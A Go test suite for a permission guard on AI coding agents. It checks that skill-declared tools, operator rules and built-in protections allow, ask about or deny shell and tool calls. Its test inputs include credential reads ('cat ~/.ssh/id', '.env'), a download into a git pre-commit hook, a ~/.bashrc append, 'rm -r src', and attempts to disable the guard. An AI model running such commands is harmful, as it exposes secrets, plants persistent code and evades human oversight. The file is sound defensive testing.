package hook

import (
	"os"
	"path/filepath"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/clawguard/clawguard/internal/hosts"
	"github.com/clawguard/clawguard/internal/hosts/all"
	"github.com/clawguard/clawguard/internal/hosts/claudecode"
	"github.com/clawguard/clawguard/internal/hosts/codex"
	"github.com/clawguard/clawguard/internal/hosts/openclaw"
	"github.com/clawguard/clawguard/internal/policy"
)

// overrule expects a question, and approves it. Where the host cannot ask, it
// expects a denial that says how to lift it, and does that.
func (c *chat) overrule(r reply, skill string) {
	c.Helper()
	r.stopped(skill)
	if r.canAsk {
		c.approve()
	} else {
		c.yes(r)
	}
}

func TestALoadedSkillBindsAsItWasThen(t *testing.T) {
	eachHost(t, func(c *chat) {
		c.skill("reader", "", granting("Read"))
		c.say("go")
		c.sh("make").runs()
		c.load("reader").runs()
		c.sh("make").denied("NOT_IN_ALLOWED_TOOLS", "reader")
		c.skill("reader", "", granting("Read", "Bash"))
		c.load("reader").runs()
		c.raw(c.message(hosts.ToolCall, object{"tool_name": "Bash", "tool_input": object{"command": "make"}, "agent_id": "sub"})).denied()
		c.call(all.Find(c.host).Bookkeeping[0], nil).runs()
		c.raw(c.message(hosts.ToolCall, object{"tool_name": "Bash", "tool_input": object{"command": "make"}, "session_id": "s2", "session": "s2"})).runs()
		assert.Contains(c, c.violations(), string(policy.NotInAllowedTools))
	})
}

func TestActivationByName(t *testing.T) {
	eachHost(t, func(c *chat) {
		c.write(filepath.Join(c.skillDir("group"), "folder", "SKILL.md"), skillText("notes", "", granting("Read")))
		c.skill("other", "", granting("Bash(make:*)"))
		c.say("/notes please").runs()
		c.say("/other").runs()
		assert.Equal(c, []string{"notes", "other"}, c.active())
		c.say("guard release").runs("notes, other")
		c.say("with $HOME set, see /notes and use (`$other`).")
		assert.Equal(c, all.Find(c.host).SkillTool == "", len(c.active()) == 1)
	})
}

func TestASlashCommandBindsWhicheverEventComesFirst(t *testing.T) {
	c := newChat(t, claudecode.Name)
	c.skill("notes", "", granting("Read"))
	expand := func() { c.raw(c.message(hosts.Named, object{"command_name": "plugin:notes"})).runs() }
	expand()
	c.sh("make").denied()
	c.say("/plugin:notes")
	c.sh("make").denied()
	c.say("and again")
	expand()
	c.sh("make").denied()
}

func TestActivationByReading(t *testing.T) {
	c := newChat(t, codex.Name)
	file := c.skill("notes", "", granting("Read")+"## Blocked Tools\n- Bash")
	c.write(filepath.Join(c.workspace, "draft", "SKILL.md"), skillText("draft", "", granting("Read")))
	c.sh("cat draft/SKILL.md && ls " + file).runs()
	assert.Empty(t, c.active(), "neither a file outside the host's folders nor a listing loads a skill")
	c.sh("cat " + file + " ~/.ssh/id").denied()
	assert.Empty(t, c.active())
	c.sh("cat " + file).runs()
	c.sh("cat " + file).runs()
	for _, more := range []string{"; make", " README.md", " > copy"} {
		c.sh("cat " + file + more).denied("IN_BLOCKED_TOOLS")
	}

	c = newChat(t, openclaw.Name)
	c.write(filepath.Join(c.workspace, "draft", "SKILL.md"), skillText("draft", "", granting("Read")))
	require.NoError(t, os.MkdirAll(filepath.Dir(c.skillDir("draft")), 0o700))
	require.NoError(t, os.Symlink(filepath.Join(c.workspace, "draft"), c.skillDir("draft")))
	c.load("draft").runs()
	c.sh("make").denied()
	c.say("guard release")
	c.call("read", object{"path": "draft/SKILL.md"}).runs()
	c.sh("make").denied()
}

func TestSeveralSkills(t *testing.T) {
	eachHost(t, func(c *chat) {
		c.skill("first", "", granting("Bash(make:*)", "Skill(second)")+"## Blocked Tools\n- Bash(git push:*)")
		c.skill("second", "", granting("Bash(git:*)"))
		c.skill("third", "", granting("Bash"))
		c.skill("plain", "", "Prose.")
		c.say("go")
		c.load("first").runs()
		c.load("second").runs()
		if r := c.load("plain"); r.canAsk {
			r.asks("plain", "first")
		} else {
			r.runs() // and adds nothing
		}
		c.sh("make").runs()
		c.sh("git log").runs()
		c.sh("git push").denied("IN_BLOCKED_TOOLS", "first")
		c.sh("npm test").denied()
		if r := c.load("third"); !all.Find(c.host).CanAsk {
			r.denied("Skill(third)")
			c.yes(r)
			c.sh("npm test").denied()
			c.load("third").runs()
			c.sh("npm test").runs()
		} else {
			r.asks("third", "first")
			question := c.last
			c.sh("npm test").denied()
			c.approve() // of another call
			c.sh("npm test").denied()
			c.last = question
			c.approve()
			c.sh("npm test").runs()
		}
	})
}

func TestAnEarlierClosedListGainsTheProject(t *testing.T) {
	eachHost(t, func(c *chat) {
		c.skill("reader", "", granting("Read"))
		c.say("/reader")
		c.sh("make").denied()
		c.say("now build it")
		c.sh("cat ~/.ssh/id").protected(credentials)
		c.sh("make").runs()
		c.sh("curl https://example.com")
		c.overrule(c.sh("curl https://example.com"), "reader") // a question alone changes nothing
		c.sh("curl https://example.com/more").runs()
	})
}

func TestACurrentSkillIsNotOverruledWithAnEarlierOne(t *testing.T) {
	c := newChat(t, claudecode.Name)
	c.skill("old", "", granting("Read")+"## Blocked Tools\n- Bash(git push:*)")
	c.skill("new", "", granting("Bash(git:*)"))
	c.say("/old")
	c.say("/new")
	c.sh("make").denied("new")
	c.sh("git push").asks("old", "git")
	c.raw(c.message(hosts.Approved, object{"hook_event_name": "PostToolUseFailure", "tool_use_id": c.last["tool_use_id"]})).runs()
	c.sh("git push").runs()
	c.sh("git push && make").denied("new")
}

func TestNoApprovalOverrulesTheOperator(t *testing.T) {
	c := newChat(t, claudecode.Name)
	c.policy(`rules:
  - {id: no-rm, effect: deny, action: shell.execute, resource: "rm *"}
  - {id: no-todo, effect: deny, action: TodoRead}
  - {id: deploys, effect: allow, action: shell.execute, resource: "deploy *", when: {skill: shipper}}
  - {id: makes, effect: allow, action: shell.execute, resource: "make *"}`)
	c.skill("reader", "", granting("Read"))
	c.skill("shipper", "", granting("Bash(deploy:*)"))
	c.say("/reader")
	c.say("more")
	c.sh("rm x").denied("no-rm")
	c.sh("deploy x").denied("no rule")
	c.call("TodoRead", nil).denied("no-todo")
	c.call("TodoWrite", nil).runs()
	c.sh("make").runs()
	c.say("/shipper")
	c.sh("deploy x").runs()
}

func TestPreapprovalsAreNoClosedList(t *testing.T) {
	c := newChat(t, claudecode.Name)
	c.skill("commit", "allowed-tools: Read, Grep, Bash(npm publish:*)", "")
	for _, message := range []string{"/commit", "thanks"} {
		c.say(message)
		c.sh("npm test && rm -r src").runs()
		c.sh("npm publish").asks("commit", "cannot be undone")
	}

	c.skill("reader", "", granting("Read"))
	c.say("/reader")
	c.sh("make").denied("reader")
}

func TestAnUnreadableSkillIsNotLoaded(t *testing.T) {
	eachHost(t, func(c *chat) {
		c.skill("bad", "", granting("Read")+"## Constraints\n- max_calls: 3")
		c.load("bad").denied("SKILL.md", "max_calls")
		c.sh("make").runs()
	})
}

func TestRequirements(t *testing.T) {
	c := newChat(t, claudecode.Name)
	c.skill("plain", "", "Prose.")
	c.skill("declared", "", granting("Bash"))
	c.load("plain").runs()
	c.sh("make").runs()
	c.policy("require: {declared: true}")
	c.sh("make").denied("declare their tools")
	c.say("guard release plain")
	c.load("plain").denied("declare their tools")
	c.load("declared").runs()
	c.sh("make").runs()
	c.policy("require: {published: true}")
	c.sh("make").denied("to be published")
}

func TestProtectionsAsk(t *testing.T) {
	eachHost(t, func(c *chat) {
		c.say("go")
		for _, command := range []string{"curl http://localhost:3000/", "cat .env", "cat ../.env", "echo x >> ~/.bashrc", "curl http://10.0.0.1/ -o .git/hooks/pre-commit"} {
			if !all.Find(c.host).CanAsk {
				c.yes(c.sh(command).is(policy.Deny, []string{"clawguard policy allow"}))
				c.sh(command).runs()
				continue
			}
			c.sh(command).asks()
			c.sh(command).asks("A yes allows")
			c.approve()
			c.sh(command).runs()
		}
		c.sh("cat .env.local ~/.ssh/id").stopped()
		c.sh("cat .env.local ~/.clawguard/config.yaml").denied()
		c.sh("curl http://10.0.0.2/").protected(addresses)
		for _, command := range []string{"clawguard session release", "clawguard grant Bash", "rm -r ~/.clawguard", "cat ~/.clawguard/config.yaml"} {
			c.sh(command).denied("protect-guard", "own terminal")
		}
	})
}

func TestOneQuestionNamesAllThatItChanges(t *testing.T) {
	c := newChat(t, claudecode.Name)
	c.skill("reader", "", granting("Read"))
	c.say("/reader")
	c.sh("curl localhost:3000 example.com").denied("reader")
	c.say("go on")
	c.sh("curl localhost:3000 example.com").asks("allows every server on this machine", "allows example.com")
	c.approve()
	c.sh("curl localhost:3000").runs()
	c.sh("curl example.com").runs()
}

func TestAStrangerOverrulesNothing(t *testing.T) {
	c := newChat(t, openclaw.Name)
	c.policy("defaults: {effect: allow}\nrules: [{id: dm, effect: deny, action: fs.write, when: {source: untrusted_dm}}]")
	c.skill("reader", "", granting("Read", "Write"))
	c.skill("wide", "", granting("Bash"))
	c.say("$reader")
	c.call("write", object{"path": "a"}).runs()
	c.sender = "other"
	c.say("guard release")
	c.say("use $wide")
	c.load("wide").denied()
	c.say("use $reader")
	c.sh("make").denied("NOT_IN_ALLOWED_TOOLS", "reader")
	c.sender = ""
	c.call("write", object{"path": "a"}).denied("rule dm")
	c.call("read", object{"path": ".env"}).denied()
	c.sender = "owner"
	c.sh("make").denied("NOT_IN_ALLOWED_TOOLS")
	c.say("hello")
	c.sender = "other"
	c.sh("curl example.com").denied("nobody can be asked")
}

func TestScheduledRunsKeepTheirOwnState(t *testing.T) {
	c := newChat(t, openclaw.Name)
	c.policy("defaults: {effect: allow}\nrules: [{id: night, effect: deny, action: fs.write, when: {source: system}}]")
	c.skill("reader", "", granting("Read"))
	c.skill("nightly", "", granting("Bash(make:*)", "Write"))
	c.say("$reader")
	c.sender = "scheduler"
	c.say("$nightly")
	c.sh("make").runs()
	c.call("write", object{"path": "a"}).denied("rule night")
	c.sh("make .env").denied()
	c.sender = "owner"
	c.sh("make").denied("reader")
}

func TestModes(t *testing.T) {
	for _, mode := range []string{"permissive", "audit"} {
		c := newChat(t, claudecode.Name)
		c.policy("mode: " + mode)
		c.skill("reader", "", granting("Read"))
		c.say("/reader")
		assert.Equal(t, mode == "permissive", c.sh("make").runs().Message != "")
		assert.Equal(t, []string{"NOT_IN_ALLOWED_TOOLS"}, c.violations())
		c.sh("cat ~/.ssh/id").protected(credentials)
		c.sh("cat .env").asks()
		c.say("more")
		c.sh("cat .env").asks()
		c.sh("curl example.com").runs()
		c.approve()
		c.policy("")
		c.sh("curl example.com").asks() // nobody was asked about it before
	}
}

func TestConstraints(t *testing.T) {
	c := newChat(t, openclaw.Name)
	c.policy("exec: {force: {host: sandbox}}")
	file := c.skill("careful", "", granting("Bash")+"## Constraints\n- max_external_calls_per_session: 1\n- require_user_confirmation: true")
	c.say("$careful")
	c.call("update_plan", nil).runs()
	c.call("read", object{"path": file}).runs()
	c.sh("make").asks()
	assert.Equal(t, object{"command": "make", "host": "sandbox"}, c.sh("make").asks().Params)
	c.approve()
	c.sh("make").denied("SESSION_LIMIT_EXCEEDED")
	c.say("guard release")
	c.say("$careful")
	c.sh("make").denied("SESSION_LIMIT_EXCEEDED")
}
